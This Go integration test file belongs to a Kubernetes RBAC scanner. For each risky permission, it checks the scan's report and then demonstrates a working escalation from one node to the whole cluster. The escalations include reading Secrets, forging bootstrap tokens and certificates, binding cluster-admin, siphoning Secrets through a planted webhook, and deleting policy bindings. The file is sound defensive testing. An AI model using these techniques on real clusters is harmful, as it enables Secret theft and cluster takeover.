package integration

import (
	"crypto/x509/pkix"
	"fmt"
	"io"
	"net/http"
	"net/http/httptest"
	"net/url"
	"os"
	"slices"
	"sync/atomic"
	"testing"

	"github.com/stretchr/testify/require"
	authenticationv1 "k8s.io/api/authentication/v1"
	certificatesv1 "k8s.io/api/certificates/v1"
	metav1 "k8s.io/apimachinery/pkg/apis/meta/v1"
	"k8s.io/apimachinery/pkg/types"
	"k8s.io/client-go/rest"
	"k8s.io/client-go/util/cert"
	"k8s.io/client-go/util/keyutil"
	"sigs.k8s.io/yaml"

	"github.com/nodeward/nodeward/test/internal/rig"
)

const (
	// victims is the path of the namespace whose objects the attacker should not be able to use.
	victims = "/api/v1/namespaces/victims/"
	// victimUser is the username of a service account in that namespace.
	victimUser = "system:serviceaccount:victims:victim"
	// secretData is the content of that namespace's Secrets, in base64.
	secretData = "c2VjcmV0"
)

// victimObjects returns the manifests of the objects in the namespace victims.
func victimObjects(attackersNode, otherNode string) string {
	return fmt.Sprintf(`---
apiVersion: v1
kind: Secret
metadata: {namespace: victims, name: key}
data: {key: %[1]s}
---
apiVersion: v1
kind: Secret
metadata: {namespace: victims, name: pulled}
data: {key: %[1]s}
---
apiVersion: v1
kind: Service
metadata: {namespace: victims, name: loopback}
spec: {type: ExternalName, externalName: localhost}
---
apiVersion: v1
kind: Pod
metadata: {namespace: victims, name: pending}
spec:
  serviceAccountName: victim
  containers: [{name: c, image: x}]
---
apiVersion: v1
kind: Pod
metadata: {namespace: victims, name: elsewhere}
spec:
  serviceAccountName: victim
  containers: [{name: c, image: x}]
  nodeName: %[3]s
---
apiVersion: v1
kind: Pod
metadata: {namespace: victims, name: here}
spec:
  serviceAccountName: victim
  containers: [{name: c, image: x}]
  nodeName: %[2]s
  volumes: [{name: v, persistentVolumeClaim: {claimName: claim}}]
`, secretData, attackersNode, otherNode)
}

// nodeAttacker is someone who controls the site's Node.
type nodeAttacker struct {
	site
	// account is the service account of a DaemonSet, and token is the credential of its pod on that Node.
	account rig.Account
	token   *rest.Config
	// kubelet is the credential of that Node's kubelet.
	kubelet *rest.Config
	// otherNode is a Node that the attacker does not control.
	otherNode string
}

// escalation is a way from one node to the whole cluster.
type escalation struct {
	// cause is the name of the entry in dangers.yaml that the scan must report.
	cause string
	// rules are the RBAC rules of the DaemonSet's service account.
	rules []string
	// demonstrate sends the requests that show that the rules are dangerous.
	demonstrate func(*testing.T, nodeAttacker)
}

// secretReads returns an escalation for each verb that reveals the content of a Secret.
func secretReads() []escalation {
	var reads []escalation
	for _, read := range []struct{ verb, request, body string }{
		{verb: "get", request: "GET " + victims + "secrets/key"},
		{verb: "list", request: "GET " + victims + "secrets"},
		{verb: "watch", request: "GET " + victims + "secrets?watch=1&resourceVersion=0&timeoutSeconds=1"},
		{verb: "patch", request: "PATCH " + victims + "secrets/key", body: "{}"},
		{verb: "delete", request: "DELETE " + victims + "secrets/key?dryRun=All&propagationPolicy=Orphan"},
		{verb: "deletecollection", request: "DELETE " + victims + "secrets?dryRun=All"},
	} {
		reads = append(reads, escalation{
			cause:       "secrets",
			rules:       []string{`{apiGroups: [""], resources: [secrets], verbs: [` + read.verb + `]}`},
			demonstrate: func(t *testing.T, a nodeAttacker) { awaitAnswer(t, a.token, read.request, read.body, secretData) },
		})
	}
	return reads
}

func escalations() []escalation {
	return append(secretReads(), []escalation{
		{
			cause:       "admin",
			rules:       []string{`{apiGroups: ["*"], resources: ["*"], verbs: ["*"]}`},
			demonstrate: readSecret,
		},
		{
			cause:       "new-secrets",
			rules:       []string{`{apiGroups: [""], resources: [secrets], verbs: [create]}`},
			demonstrate: createBootstrapToken,
		},
		{
			cause:       "workloads",
			rules:       []string{`{apiGroups: [""], resources: [pods], verbs: [create]}`},
			demonstrate: createPodOnOtherNode,
		},
		{
			cause:       "workloads",
			rules:       []string{`{apiGroups: [""], resources: [pods], verbs: [create, patch], resourceNames: [applied]}`},
			demonstrate: createPodByApply,
		},
		{
			cause:       "exec",
			rules:       []string{`{apiGroups: [""], resources: [pods/ephemeralcontainers], verbs: [patch]}`},
			demonstrate: addEphemeralContainer,
		},
		{
			cause:       "tokens",
			rules:       []string{`{apiGroups: [""], resources: [serviceaccounts/token], verbs: [create]}`},
			demonstrate: requestVictimsToken,
		},
		{
			cause:       "scheduling",
			rules:       []string{`{apiGroups: [""], resources: [pods/binding], verbs: [create]}`},
			demonstrate: bindPodToOwnNode,
		},
		{
			cause:       "volumes",
			rules:       []string{`{apiGroups: [""], resources: [persistentvolumes], verbs: [create]}`},
			demonstrate: readSecretThroughVolume,
		},
		{
			cause:       "service-accounts",
			rules:       []string{`{apiGroups: [""], resources: [serviceaccounts], verbs: [patch]}`},
			demonstrate: readSecretAsImagePullSecret,
		},
		{
			cause:       "impersonate",
			rules:       []string{`{apiGroups: [""], resources: [serviceaccounts], verbs: [impersonate]}`},
			demonstrate: impersonateVictim,
		},
		{
			cause: "node-certs",
			rules: []string{`{apiGroups: [certificates.k8s.io], verbs: [create], ` +
				`resources: [certificatesigningrequests, certificatesigningrequests/nodeclient]}`},
			demonstrate: getOtherNodesCertificate,
		},
		{
			cause: "approval",
			rules: []string{
				`{apiGroups: [certificates.k8s.io], resources: [certificatesigningrequests/approval], verbs: [patch]}`,
				`{apiGroups: [certificates.k8s.io], resources: [signers], verbs: [approve]}`,
			},
			demonstrate: approveOwnCertificate,
		},
		{
			cause: "escalate",
			rules: []string{
				`{apiGroups: [rbac.authorization.k8s.io], resources: [clusterroles, rolebindings], verbs: [bind, create]}`,
			},
			demonstrate: bindClusterAdmin,
		},
		{
			cause: "grants",
			rules: []string{
				`{apiGroups: [rbac.authorization.k8s.io], resources: [clusterrolebindings], verbs: [create]}`,
				patchNodes,
			},
			demonstrate: grantOwnRoleToAnonymous,
		},
		{
			cause: "webhooks",
			rules: []string{
				`{apiGroups: [admissionregistration.k8s.io], resources: [validatingwebhookconfigurations], verbs: [create]}`,
			},
			demonstrate: readSecretThroughWebhook,
		},
		{
			cause:       "api-services",
			rules:       []string{`{apiGroups: [apiregistration.k8s.io], resources: [apiservices], verbs: [patch]}`},
			demonstrate: redirectAnAPI,
		},
		{
			cause:       "crds",
			rules:       []string{`{apiGroups: [apiextensions.k8s.io], resources: [customresourcedefinitions], verbs: [patch]}`},
			demonstrate: addDefaultToCRD,
		},
		// This one comes last, because it turns the policy off.
		{
			cause: "policies",
			rules: []string{
				`{apiGroups: [admissionregistration.k8s.io], resources: [validatingadmissionpolicybindings], verbs: [delete]}`,
				patchNodes,
			},
			demonstrate: deletePolicyBinding,
		},
	}...)
}

// Every service account is in enforce mode, so the test also shows that the policy does not stop these escalations.
func TestEachWayToTheClusterIsReal(t *testing.T) {
	t.Parallel()
	s := newSiteWith(t, rig.Options{Flags: []string{"--enable-bootstrap-token-auth"}})
	s.StartSigner(t)
	otherNode := s.NewNode(t, nil)
	s.CreateAccount(t, rig.Account{Namespace: "victims", Name: "victim"})
	s.CreateNamespace(t, s.Name)

	cases := escalations()
	accountOf := func(i int) rig.Account { return s.accountNamed(fmt.Sprint(cases[i].cause, i)) }
	manifests := definition("widgets.example.com", "Widget", "v1") + victimObjects(s.node, otherNode)
	values := onlyAgents
	for i, c := range cases {
		manifests += agentWith(accountOf(i), c.rules...)
		values += agentEntry(accountOf(i), "enforce")
	}
	s.create(t, manifests)
	s.Upgrade(t, values)
	s.AwaitPolicy(t, true)

	scanned := s.scan(t, "")
	// These causes cannot be demonstrated here. A bare API server has no kubelet, no operators, no aggregated API
	// server, no EKS and, before 1.35, no constrained impersonation and no signer of pods' certificates.
	knownCauses := []string{
		"kubelet-api", "agent-config", "token-secret", "controllers", "client-cas", "aws-auth", "impersonate-on",
		"pod-certificates",
	}
	for i, c := range cases {
		knownCauses = append(knownCauses, c.cause)
		who := accountOf(i)
		t.Run(who.Name, func(t *testing.T) {
			found := findAccount(t, scanned, who)
			require.Equal(t, "cluster "+c.cause, found.Reach+" "+found.Rights[0].Cause)
			c.demonstrate(t, nodeAttacker{
				site:      s,
				account:   who,
				token:     s.tokenOf(t, who),
				kubelet:   s.AsKubelet(t, s.node),
				otherNode: otherNode,
			})
		})
	}

	// A new entry in dangers.yaml that reaches the cluster needs a demonstration too.
	var catalog struct {
		Dangers []struct{ Name, Reach string }
	}
	catalogFile := rig.Root(t, "cmd/nodeward/internal/rbac/dangers.yaml")
	require.NoError(t, yaml.Unmarshal(rig.Must(os.ReadFile(catalogFile))(t), &catalog))
	for _, d := range catalog.Dangers {
		require.Equal(t, d.Reach == "cluster", slices.Contains(knownCauses, d.Name), d.Name)
	}
}

func readSecret(t *testing.T, a nodeAttacker) {
	awaitAnswer(t, a.token, "GET "+victims+"secrets/key", "", secretData)
}

func createBootstrapToken(t *testing.T, a nodeAttacker) {
	awaitSuccess(t, a.token, "POST /api/v1/namespaces/kube-system/secrets", `
metadata: {name: bootstrap-token-abcdef}
type: bootstrap.kubernetes.io/token
stringData:
  token-id: abcdef
  token-secret: 0123456789abcdef
  usage-bootstrap-authentication: "true"
`)
	requireUser(t, a.WithToken("abcdef.0123456789abcdef"), "system:bootstrap:abcdef")
}

func createPodOnOtherNode(t *testing.T, a nodeAttacker) {
	pod := fmt.Sprintf(`
metadata: {name: planted}
spec:
  serviceAccountName: victim
  nodeName: %s
  containers: [{name: c, image: x}]
`, a.otherNode)
	awaitAnswer(t, a.token, "POST "+victims+"pods", pod, a.otherNode)
}

// A rule with resourceNames never allows a POST. Server-side apply has the name in its path, so it can create the pod.
func createPodByApply(t *testing.T, a nodeAttacker) {
	const pod = `
apiVersion: v1
kind: Pod
metadata: {name: applied}
spec:
  serviceAccountName: victim
  containers: [{name: c, image: x}]
`
	_, err := rig.Client(t, a.token).CoreV1().Pods("victims").Patch(
		t.Context(), "applied", types.ApplyPatchType, []byte(pod), metav1.PatchOptions{FieldManager: "a"})
	require.NoError(t, err)
}

func addEphemeralContainer(t *testing.T, a nodeAttacker) {
	const patch = "spec: {ephemeralContainers: [{name: planted, image: x}]}"
	awaitAnswer(t, a.token, "PATCH "+victims+"pods/elsewhere/ephemeralcontainers", patch, "planted")
}

func requestVictimsToken(t *testing.T, a nodeAttacker) {
	accounts := rig.Client(t, a.token).CoreV1().ServiceAccounts("victims")
	issued := rig.Must(accounts.CreateToken(
		t.Context(), "victim", &authenticationv1.TokenRequest{}, metav1.CreateOptions{}))(t)
	requireUser(t, a.WithToken(issued.Status.Token), victimUser)
}

// A kubelet may request a token for any pod on its Node.
func bindPodToOwnNode(t *testing.T, a nodeAttacker) {
	binding := "{metadata: {name: pending}, target: {name: " + a.node + "}}"
	awaitSuccess(t, a.token, "POST "+victims+"pods/pending/binding", binding)
	uid := a.Kubectl(t, "", "get", "pod", "pending", "-n", "victims", "-o", "jsonpath={.metadata.uid}")
	tokenRequest := "spec: {boundObjectRef: {apiVersion: v1, kind: Pod, name: pending, uid: " + uid + "}}"
	awaitAnswer(t, a.kubelet, "POST "+victims+"serviceaccounts/victim/token", tokenRequest, `"token":"`)
}

// A kubelet may read the Secrets that the volumes of its pods refer to.
func readSecretThroughVolume(t *testing.T, a nodeAttacker) {
	_, err := send(t, a.kubelet, "GET "+victims+"secrets/key", "")
	require.ErrorContains(t, err, "forbidden")
	awaitSuccess(t, a.token, "POST /api/v1/persistentvolumes", `
metadata: {name: planted}
spec:
  accessModes: [ReadWriteOnce]
  capacity: {storage: 1}
  claimRef: {namespace: victims, name: claim}
  csi:
    driver: x
    volumeHandle: x
    nodePublishSecretRef: {namespace: victims, name: key}
`)
	awaitAnswer(t, a.kubelet, "GET "+victims+"secrets/key", "", secretData)
}

// A kubelet may read the imagePullSecrets of its pods, and a new pod inherits those of its service account.
func readSecretAsImagePullSecret(t *testing.T, a nodeAttacker) {
	_, err := send(t, a.kubelet, "GET "+victims+"secrets/pulled", "")
	require.ErrorContains(t, err, "forbidden")
	awaitSuccess(t, a.token, "PATCH "+victims+"serviceaccounts/victim", "imagePullSecrets: [{name: pulled}]")
	// This stands for the pod that a DaemonSet creates after the attacker's kubelet has deleted the old one.
	pod := fmt.Sprintf(`
metadata: {generateName: new-}
spec:
  serviceAccountName: victim
  nodeName: %s
  containers: [{name: c, image: x}]
`, a.node)
	rig.AwaitText(t, "a new pod", "pulled", func() string {
		return rig.Must(send(t, a.Admin, "POST "+victims+"pods", pod))(t)
	})
	awaitAnswer(t, a.kubelet, "GET "+victims+"secrets/pulled", "", secretData)
}

func impersonateVictim(t *testing.T, a nodeAttacker) {
	a.token.Impersonate.UserName = victimUser
	requireUser(t, a.token, victimUser)
}

// kube-controller-manager approves the request, because its sender has the subresource nodeclient.
func getOtherNodesCertificate(t *testing.T, a nodeAttacker) {
	subject := pkix.Name{CommonName: "system:node:" + a.otherNode, Organization: []string{"system:nodes"}}
	request := requestCertificate(t, a.token, certificatesv1.KubeAPIServerClientKubeletSignerName, subject)
	requireUser(t, a.awaitCertificate(t, request), subject.CommonName)
}

func approveOwnCertificate(t *testing.T, a nodeAttacker) {
	subject := pkix.Name{CommonName: victimUser}
	request := requestCertificate(t, a.kubelet, certificatesv1.KubeAPIServerClientSignerName, subject)
	awaitSuccess(t, a.token, "PATCH /apis/certificates.k8s.io/v1/certificatesigningrequests/"+request.name+"/approval",
		`status: {conditions: [{type: Approved, status: "True"}]}`)
	requireUser(t, a.awaitCertificate(t, request), victimUser)
}

func bindClusterAdmin(t *testing.T, a nodeAttacker) {
	awaitSuccess(t, a.token, "POST /apis/rbac.authorization.k8s.io/v1/namespaces/victims/rolebindings", fmt.Sprintf(`
metadata: {name: planted}
roleRef: {kind: ClusterRole, name: cluster-admin}
subjects: [{kind: User, name: %q}]
`, a.account.Username()))
	readSecret(t, a)
}

// The policy restricts the service account, but not another user who has the same role.
func grantOwnRoleToAnonymous(t *testing.T, a nodeAttacker) {
	awaitSuccess(t, a.token, "POST /apis/rbac.authorization.k8s.io/v1/clusterrolebindings", fmt.Sprintf(`
metadata: {name: planted}
roleRef: {kind: ClusterRole, name: %s}
subjects: [{kind: User, name: 'system:anonymous'}]
`, a.account.Name))
	awaitSuccess(t, rest.AnonymousClientConfig(a.Admin), "PATCH /api/v1/nodes/"+a.otherNode, labelPatch)
}

func readSecretThroughWebhook(t *testing.T, a nodeAttacker) {
	server, lastBody := startRecordingServer(t)
	awaitSuccess(t, a.token, "POST /apis/admissionregistration.k8s.io/v1/validatingwebhookconfigurations", fmt.Sprintf(`
metadata: {name: planted}
webhooks:
  - name: a.example.com
    clientConfig: {url: %q, caBundle: %s}
    sideEffects: None
    admissionReviewVersions: [v1]
    failurePolicy: Ignore
    rules: [{apiGroups: [""], apiVersions: [v1], operations: [UPDATE], resources: [secrets]}]
`, server.URL, caBundle(server)))
	rig.AwaitText(t, "the last request to the attacker's server", secretData, func() string {
		awaitSuccess(t, a.Admin, "PATCH "+victims+"secrets/key", "{}")
		return lastBody()
	})
}

func redirectAnAPI(t *testing.T, a nodeAttacker) {
	server, lastBody := startRecordingServer(t)
	awaitSuccess(t, a.token, "PATCH /apis/apiregistration.k8s.io/v1/apiservices/v1.batch", fmt.Sprintf(`
spec:
  insecureSkipTLSVerify: true
  service: {namespace: victims, name: loopback, port: %s}
`, rig.Must(url.Parse(server.URL))(t).Port()))
	rig.AwaitText(t, "the last request to the attacker's server", "meant-for-the-server", func() string {
		// The answer does not matter, only which server gets the request.
		_, _ = send(t, a.Admin, "POST /apis/batch/v1/namespaces/victims/jobs", "metadata: {name: meant-for-the-server}")
		return lastBody()
	})
}

func addDefaultToCRD(t *testing.T, a nodeAttacker) {
	awaitSuccess(t, a.token, "PATCH /apis/apiextensions.k8s.io/v1/customresourcedefinitions/widgets.example.com", `
spec:
  versions:
    - name: v1
      served: true
      storage: true
      schema:
        openAPIV3Schema:
          type: object
          properties:
            image: {type: string, default: planted}
`)
	const widget = "{apiVersion: example.com/v1, kind: Widget, metadata: {name: a}}"
	awaitAnswer(t, a.Admin, "POST /apis/example.com/v1/namespaces/victims/widgets?dryRun=All", widget, "planted")
}

func deletePolicyBinding(t *testing.T, a nodeAttacker) {
	_, err := send(t, a.token, "PATCH /api/v1/nodes/"+a.otherNode, labelPatch)
	require.ErrorContains(t, err, "nodeward/own-node")
	awaitSuccess(t, a.token, "DELETE /apis/admissionregistration.k8s.io/v1/validatingadmissionpolicybindings/"+a.Name, "")
	awaitSuccess(t, a.token, "PATCH /api/v1/nodes/"+a.otherNode, labelPatch)
}

// requireUser waits until the API server authenticates the credential as this user.
func requireUser(t *testing.T, as *rest.Config, name string) {
	t.Helper()
	awaitAnswer(t, as, "POST /apis/authentication.k8s.io/v1/selfsubjectreviews", "{}", fmt.Sprintf(`"username":%q`, name))
}

// startRecordingServer starts a server on loopback. lastBody returns the last request body that the server has got.
func startRecordingServer(t *testing.T) (server *httptest.Server, lastBody func() string) {
	var last atomic.Pointer[string]
	last.Store(new(""))
	server = httptest.NewTLSServer(http.HandlerFunc(func(_ http.ResponseWriter, r *http.Request) {
		if body, _ := io.ReadAll(r.Body); len(body) > 0 {
			last.Store(new(string(body)))
		}
	}))
	t.Cleanup(server.Close)
	return server, func() string { return *last.Load() }
}

// certificateRequest is a CertificateSigningRequest that has been sent, and its private key in PEM.
type certificateRequest struct {
	name string
	key  []byte
}

// requestCertificate asks the signer for a client certificate with this subject.
func requestCertificate(t *testing.T, as *rest.Config, signer string, subject pkix.Name) certificateRequest {
	keyPEM := rig.Must(keyutil.MakeEllipticPrivateKeyPEM())(t)
	key := rig.Must(keyutil.ParsePrivateKeyPEM(keyPEM))(t)
	request := &certificatesv1.CertificateSigningRequest{
		ObjectMeta: metav1.ObjectMeta{Name: rig.Name("request")},
		Spec: certificatesv1.CertificateSigningRequestSpec{
			SignerName: signer,
			Request:    rig.Must(cert.MakeCSR(key, &subject, nil, nil))(t),
			Usages:     []certificatesv1.KeyUsage{certificatesv1.UsageDigitalSignature, certificatesv1.UsageClientAuth},
		},
	}
	requests := rig.Client(t, as).CertificatesV1().CertificateSigningRequests()
	rig.Must(requests.Create(t.Context(), request, metav1.CreateOptions{}))(t)
	return certificateRequest{name: request.Name, key: keyPEM}
}

// awaitCertificate waits until the request is signed, and returns the configuration of a client with that certificate.
func (a nodeAttacker) awaitCertificate(t *testing.T, request certificateRequest) *rest.Config {
	requests := rig.Client(t, a.kubelet).CertificatesV1().CertificateSigningRequests()
	config := rest.AnonymousClientConfig(a.Admin)
	config.KeyData = request.key
	rig.Await(t, "the certificate", func() error {
		status := rig.Must(requests.Get(t.Context(), request.name, metav1.GetOptions{}))(t).Status
		if len(status.Certificate) == 0 {
			return fmt.Errorf("the request is not signed, and has the conditions %v", status.Conditions)
		}
		config.CertData = status.Certificate
		return nil
	})
	return config
}
